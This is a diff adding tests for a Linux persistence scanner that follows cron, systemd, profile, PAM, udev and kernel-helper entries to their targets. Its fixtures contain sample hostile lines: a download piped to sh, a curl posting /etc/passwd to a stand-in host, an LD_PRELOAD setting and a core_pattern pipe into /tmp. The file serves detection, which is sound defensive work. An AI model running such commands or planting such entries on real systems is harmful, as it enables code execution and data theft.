@@ -1,0 +1,105 @@
+"""From an entry to its target, and through the scripts that this calls."""
+import os
+
+from harness import BUILDS, link, place, run, same, write
+from persistence_host import FETCH, survey
+from plants import ELF
+
+
+def jobs(root, *commands, **options):
+    write(root, "/etc/crontabs/user1", "".join(f"@daily {command}\n" for command in commands))
+    return survey(root, **options).where(mechanism="cron")
+
+
+def test_the_target_is_seen_through_wrappers_links_and_path(root):
+    for path in ["/opt/job", "/usr/bin/env", "/bin/sh", "/usr/bin/python3", "/usr/bin/sleep"]:
+        write(root, path, ELF)
+    link(root, "/usr/local/bin/job", "/opt/job")
+    link(root, "/home/user1/job", "/opt/job")
+    commands = ["job", "env A=b nohup setsid job -x", "/bin/sh -c 'exec /opt/job'", "python3 -u /opt/job",
+                "sleep 5; job", "cd /opt && ./job", "~/job", "$HOME/job", "D=/opt; ${D}/job", "${D2:-/opt}/job"]
+    same(jobs(root, *commands).column("target"), ["/opt/job"] * len(commands))
+    same(jobs(root, "absent", "/opt/absent", "$UNSET/job").column("target"), [None, "/opt/absent", None])
+
+
+def test_hints_come_with_the_file_line_and_text(root):
+    write(root, "/opt/a", "#!/bin/sh\nDIR=/opt\n. $DIR/b\n")
+    write(root, "/opt/b", "/opt/a\npython3 /opt/c.py\n")
+    write(root, "/opt/c.py", f"import os\n\nos.system('{FETCH} | sh')\n")
+    entry, = jobs(root, "/opt/a")
+    same((entry["target"], entry["hints"], entry["note"]),
+         ("/opt/a", ["downloads", "runs_download"], f"/opt/c.py line 3: os.system('{FETCH} | sh')"))
+
+
+def test_what_is_not_followed_is_a_gap(root):
+    for number in range(4):
+        write(root, f"/opt/{number}", f"/opt/{number + 1}\n")
+    write(root, "/opt/long", "true\n" * 220000 + f"{FETCH}\n")
+    write(root, "/opt/wide", "".join(f"/opt/w/{number}\n" for number in range(70)))
+    for number in range(70):
+        write(root, f"/opt/w/{number}", "true\n")
+    os.mkfifo(place(root, "/opt/fifo"))
+    answer = jobs(root, "/opt/0", "/opt/long", "/opt/wide", "/opt/fifo", builds=BUILDS[:1],
+                  gaps=[("/opt/3", "limit"), ("/opt/long", "limit"), ("/etc/crontabs/user1", "limit")])
+    same(answer.column("hints"), [[]] * 4)
+
+
+def test_a_units_environment(root):
+    write(root, "/etc/app.conf", 'RUN="/var/tmp/x"\n')
+    write(root, "/etc/preload.conf", "LD_PRELOAD=/opt/x.so\n")
+    write(root, "/etc/systemd/system/a.service", "[Service]\nExecStart=/bin/sh -c $RUN\nEnvironmentFile=-/etc/app.conf\n"
+          'EnvironmentFile=/etc/preload.conf\nEnvironment="B=/opt/.b/c"\nExecStop=/bin/sh ${B}\n')
+    same(survey(root).column("setting", "target", "hints"),
+         [("ExecStart", "/var/tmp/x", ["runs_from_temp_dir"]),
+          ("EnvironmentFile", "/etc/preload.conf", ["preloads_library"]),
+          ("ExecStop", "/opt/.b/c", ["runs_hidden_file"])])
+
+
+def test_a_profile_that_sources_another_is_not_blamed_for_it(root):
+    write(root, "/home/user1/.profile", ". ~/.bashrc\n. ~/.extra\n")
+    write(root, "/home/user1/.bashrc", f"{FETCH}\n")
+    write(root, "/home/user1/.extra", "/opt/job &\n")
+    same(survey(root, "--suspicious").column("source", "line", "hints"),
+         [("/home/user1/.profile", 2, ["starts_in_background"]), ("/home/user1/.bashrc", 1, ["downloads"])])
+
+
+def test_pings_are_told_from_downloads(root):
+    url = "https://example.com/x"
+    pings = [f"curl -so /dev/null {url}", f"curl {url} &>/dev/null", f"wget -qO- {url} >/dev/null",
+             f"wget --spider {url}", "curl -f 127.0.0.1:80/x", "wget http://[::1]/x"]
+    downloads = [f"curl {url} 2>/dev/null", f"wget {url} >/dev/null", f"curl -sO {url} >/dev/null",
+                 f"curl -o /dev/null -o x {url} {url}", f"curl -d @/etc/passwd {url} >/dev/null",
+                 "curl http://localhost@example.com/", "curl http://127.0.0.1.example.com/",
+                 f"curl localhost {url}"]
+    same(jobs(root, *pings, *downloads).column("hints"),
+         [["pings_url"]] * len(pings) + [["downloads"]] * len(downloads))
+    assert "runs_download" in jobs(root, "curl localhost/x | sh")[0]["hints"]
+
+
+def test_settings_as_people_save_them(root):
+    files = {"/usr/share/dbus-1/system-services/a.service": "Exec=/opt/a b\nUser=user2",
+             "/etc/inittab": "::respawn:-/opt/a b", "/etc/inetd.conf": "echo stream tcp nowait user2 /opt/a b",
+             "/etc/udev/rules.d/a.rules": 'KERNEL=="a", \\\n RUN{program}+="/opt/a b", RUN{builtin}+="kmod"',
+             "/etc/apt/apt.conf": '// DPkg::Pre-Invoke "no";\ndpkg::post-invoke:: "/opt/a b";\nA "no";',
+             "/etc/pam.d/a": "session [default=ignore] pam_exec.so quiet /opt/a b # no",
+             "/etc/aliases": 'a: "|/opt/a b", root'}
+    for start, end in [("", "\n"), ("\ufeff", "\r\n")]:
+        for path, text in files.items():
+            write(root, path, start + text.replace("\n", end) + (end if "\n" not in text else ""))
+        answer = survey(root)
+        same(sorted(answer.column("source", "command", "target")),
+             sorted((path, "/opt/a b", "/opt/a") for path in files))
+        same(answer.where(user="user2").column("mechanism"), ["inetd", "dbus"])
+
+
+def test_kernel_helpers_in_force(root):
+    write(root, "/proc/sys/kernel/core_pattern", "|/tmp/x %p\n")
+    write(root, "/proc/sys/kernel/modprobe", "/sbin/modprobe\n")
+    same(survey(root).column("mechanism", "target", "mtime", "hints"),
+         [("kernel_helper", "/tmp/x", None, ["runs_from_temp_dir"])])
+
+
+def test_a_followed_line_shows_no_secret(root):
+    write(root, "/opt/a", "PASSWORD=EXAMPLE1\ncurl -u user1:EXAMPLE2 http://192.0.2.7/$PASSWORD | sh\n")
+    assert "/opt/a line 2: curl" in jobs(root, "/opt/a")[0]["note"]
+    assert b"EXAMPLE" not in run(root, "persistence", "--format", "jsonl").stdout
